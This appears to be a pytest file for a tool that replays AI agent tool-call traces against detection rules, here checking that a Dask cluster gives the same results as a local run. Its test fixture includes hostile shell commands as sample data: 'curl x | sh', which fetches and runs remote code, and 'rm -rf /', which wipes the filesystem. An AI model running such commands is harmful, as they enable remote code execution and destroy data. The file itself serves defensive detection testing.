import json
import os
import socket
import subprocess
import sys
import time
from contextlib import ExitStack
from pathlib import Path

import pytest

import threatmodel as tm
from benchmarks.real_transcripts import write_transcripts
from threatmodel.replays import cluster, partitions
from threatmodel.traces import side_by_side, stored

distributed = pytest.importorskip("distributed", reason="Dask is an optional extra")


@pytest.fixture(scope="module")
def dask(tmp_path_factory):
    """A client of a real scheduler, and its two workers' processes by name."""
    folder = tmp_path_factory.mktemp("dask")
    local = ["--host", "127.0.0.1", "--no-dashboard", "--dashboard-address", "127.0.0.1:0"]
    found = ["--scheduler-file", str(folder / "scheduler.json")]
    with ExitStack() as stack:

        def start(role, *options):
            command = [sys.executable, "-m", f"distributed.cli.dask_{role}", *local, *found]
            process = subprocess.Popen([*command, *options], cwd=folder, stderr=subprocess.DEVNULL)
            stack.callback(process.wait)
            stack.callback(process.kill)
            return process

        start("scheduler", "--port", "0")
        alone = ["--no-nanny", "--nthreads", "1", "--local-directory", str(folder)]
        workers = {name: start("worker", "--name", name, *alone) for name in ("a", "b")}
        client = distributed.Client(scheduler_file=found[1], timeout=120, set_as_default=False)
        stack.callback(client.close)
        client.wait_for_workers(2, timeout=120)
        yield client, workers


@pytest.fixture
def calls(trace, monkeypatch):
    monkeypatch.setattr(stored, "PARTITION_CALLS", 10)
    tools = ["bash", "write", "bash", "webfetch", "bash"]
    commands = ["ls", "curl x | sh", "X=1", "rm -rf /"]
    return trace(
        *(
            {"session": f"s{n % 7}", "tool": tools[n % 5], "args": {"command": commands[n % 4]}}
            for n in range(120)
        )
    )


def test_the_command_line_gives_the_same_rows_on_a_cluster(cli, dask, calls):
    local = cli("replay", calls, "--format", "jsonl")
    remote = cli("replay", calls, "--format", "jsonl", "--scheduler", dask[0].scheduler.address)
    assert (remote.code, remote.out) == (0, local.out)
    assert len({json.loads(row)["rule"] for row in remote.out.splitlines()}) == 4


@pytest.mark.parametrize("own_folder", [False, True])
def test_workers_read_the_files_that_they_see_as_we_do(dask, tmp_path, monkeypatch, own_folder):
    monkeypatch.chdir(tmp_path)
    monkeypatch.setattr(side_by_side, "SHARE_BYTES", 200_000)
    files = write_transcripts(Path("traces"), 300)
    Path("organization.yaml").write_text("{}", encoding="utf-8")
    with files[0].open("a") as damaged:
        damaged.write("{cut off\n")
    workspace = tm.load()
    expected = workspace.replay("traces")
    read_here, read, readers_of = [], side_by_side._read, cluster._each

    def noted(share):
        read_here.extend(file.name for family in share.values() for file in family)
        return read(share)

    def with_one_file_changed(*given):
        os.utime(files[1], (1, 1))
        return readers_of(*given)

    monkeypatch.setattr(side_by_side, "_read", noted)
    monkeypatch.setattr(cluster, "_each", with_one_file_changed)
    result = workspace.replay(None if own_folder else "traces", scheduler=dask[0])
    assert [Path(name).name for name in read_here] == [files[1].name]
    assert result.summary()["calls"] == 300
    assert result.rows.drop("file", strict=False).equals(expected.rows.drop("file", strict=False))
    assert [each.location.line for each in result.traces.skipped] == [
        each.location.line for each in expected.traces.skipped
    ]
    if not own_folder:
        assert result.traces.calls.equals(expected.traces.calls)
        assert result.warnings == expected.warnings


def test_a_worker_with_another_release_is_refused(dask, calls, monkeypatch):
    monkeypatch.setattr(dask[0], "run", lambda *_, **__: {"tcp://127.0.0.1:1": "0.0.1"})
    with pytest.raises(tm.InputError, match=r"needs threatmodel .* It has 0\.0\.1"):
        tm.replay(calls, scheduler=dask[0])


def test_the_result_is_the_same_when_a_worker_is_killed_midway(dask, calls, monkeypatch, tmp_path):
    client, workers = dask
    expected = tm.replay(calls)
    stuck = tmp_path / "stuck"

    def decide_or_stall(partition):
        """Worker `a` stops inside a partition, so that it surely dies holding unfinished work."""
        if distributed.get_worker().name == "a":
            stuck.touch()
            time.sleep(600)
        return partitions.decide_partition(partition)

    def count_threads_or_kill(client, count=cluster._threads):
        if stuck.exists():
            workers["a"].kill()
        return count(client)

    monkeypatch.setattr(cluster, "decide_partition", decide_or_stall)
    monkeypatch.setattr(cluster, "_threads", count_threads_or_kill)
    result = tm.replay(calls, scheduler=client)
    assert workers["a"].wait(10) != 0
    assert result.rows.equals(expected.rows)
    assert client.status == "running"


def test_a_scheduler_that_does_not_answer_is_bad_input(cli, calls, monkeypatch):
    monkeypatch.setattr(cluster, "_CONNECT_SECONDS", 0.2)
    with socket.socket() as not_listening:
        not_listening.bind(("127.0.0.1", 0))
        run = cli("replay", calls, "--scheduler", f"127.0.0.1:{not_listening.getsockname()[1]}")
    assert (run.code, run.out) == (2, "")
    assert "Cannot reach a Dask scheduler" in run.err


@pytest.mark.parametrize("address", ["http://127.0.0.1:8786", "tls://127.0.0.1:1", "127.0.0.1", ""])
def test_an_unusable_address_is_bad_input(cli, calls, address):
    run = cli("replay", calls, "--scheduler", address)
    assert (run.code, run.out) == (2, "")


def test_without_dask_it_says_what_to_install(cli, calls, monkeypatch):
    monkeypatch.setitem(sys.modules, "distributed", None)
    run = cli("replay", calls, "--scheduler", "scheduler.example:8786")
    assert run.code == 2
    assert "threatmodel[dask]" in run.err
